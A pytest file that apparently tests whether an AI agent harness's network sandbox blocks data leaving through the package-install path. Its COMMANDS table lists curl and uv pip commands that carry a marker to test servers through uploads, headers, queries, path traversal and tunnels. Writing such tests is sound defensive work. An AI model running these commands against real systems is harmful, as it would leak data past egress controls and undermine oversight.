"""Attempts to send data along the path by which packages are installed. `sink` is the machine's index."""

import pytest

from tests.support.obedient import (
    online,
    publish_package,
    use_index,
)


def installing(s, command):
    """A command that installs, and so has the path open, and then does more. The owner refuses whatever is asked."""
    use_index(s.patch, s.servers.sink)
    publish_package(s.servers.sink, "tiny", "")
    (s.home.workspace / "more.sh").write_text(
        command.format(index=s.servers.sink.url, mark=s.mark, web=s.servers.web.url)
    )
    s.obey(online("uv pip install -q --target packages tiny && sh more.sh"))
    assert (s.home.workspace / "packages/tiny.py").exists()
    while s.questions:
        s.type(f"/deny {s.questions[0].id}")


def arrived(s):
    requests = [*s.servers.sink.requests, *s.servers.web.requests]
    return any(s.mark in f"{each.path} {each.headers} {getattr(each, 'body', '')}" for each in requests)


def hosts_allowed(s):
    s.type(f"/allow {s.servers.sink.host}").type(f"/allow {s.servers.web.host}")


COMMANDS = {
    "upload": "curl -s -d {mark} {index}/simple/tiny/",
    "give a GET a body": "curl -s -X GET -H 'X-Length: {mark}' -d {mark} {index}/simple/tiny/",
    "add a query": "curl -s {index}/simple/tiny/?{mark}",
    "add a query to a file": "curl -s {index}/tiny-1.0-py3-none-any.whl?{mark}",
    "add a header": "curl -s -A {mark} {index}/simple/tiny/",
    "leave the index's path": "curl -s --path-as-is {index}/simple/../collect/{mark}",
    "open a tunnel to the index": "curl -s --proxytunnel {index}/collect?{mark}",
    "name another index": "uv pip install -q --target packages --default-index {web}/simple {mark}",
    "install from an address": "uv pip install -q --target packages {web}/{mark}-1.0.tar.gz",
}
ATTEMPTS = {name: (lambda s, text=text: installing(s, text), arrived, hosts_allowed) for name, text in COMMANDS.items()}


@pytest.mark.parametrize("name", ATTEMPTS)
def test_it_is_stopped(check, name):
    check(*ATTEMPTS[name])
